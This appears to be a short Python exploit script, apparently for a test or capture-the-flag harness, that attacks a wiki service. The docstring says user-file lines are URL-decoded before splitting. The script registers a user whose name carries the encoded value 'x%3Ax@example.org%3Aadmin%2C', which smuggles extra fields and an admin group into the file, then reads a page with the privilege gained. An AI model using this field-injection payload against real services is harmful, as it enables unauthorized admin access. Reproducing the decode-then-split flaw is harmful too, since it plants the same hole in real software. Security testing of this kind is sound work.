"""A line of the user file is decoded before it is split, so escapes in a full name add fields, and a group."""

import json
import sys

from wiki import User

told = json.load(sys.stdin)
attacker = User(told["host"], told["port"]).register("x%3Ax@example.org%3Aadmin%2C")
print(attacker.page(told["hint"], status=None))
